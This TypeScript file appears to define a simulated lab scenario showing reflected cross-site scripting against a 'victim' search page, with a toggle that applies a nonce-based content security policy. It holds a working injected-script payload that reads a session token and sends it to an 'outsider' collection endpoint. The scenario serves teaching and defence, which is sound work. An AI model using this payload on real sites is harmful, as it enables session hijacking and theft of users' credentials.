import { collect, signal, type Toy } from '../kit/toy';

const payload = (dropBox: string): string => `garden birds<script>
fetch('${dropBox}', {
  method: 'POST',
  mode: 'no-cors',
  body: document.querySelector('meta[name=session]').content,
}).finally(() => navigator.sendBeacon('signal/sent'));
</script>`;

export const toy: Toy = {
  entry({ run, url }) {
    run.log('Link sent to the victim, with a script in its search words');
    return url('victim', `/search?q=${encodeURIComponent(payload(url('outsider', '/collect')))}`);
  },
  sites: {
    victim: {
      'GET /search': ({ run, query }) => {
        const words = query.get('q') ?? '';
        if (!run.defence)
          return { page: 'search', slots: { session: run.marker, words: { raw: words } } };
        return {
          page: 'search',
          slots: { session: run.marker, words },
          policy: "script-src 'nonce-{{nonce}}'",
        };
      },
      'POST /signal/sent': signal(
        'attempted',
        'The injected script ran and tried to send the session token.',
      ),
      'POST /signal/shown-as-text': signal(
        'defended',
        'The shop escaped the query: the script was shown as text and never ran.',
      ),
    },
    outsider: {
      'POST /collect': collect('The session token', (marker) => [`session = ${marker}`]),
    },
  },
};
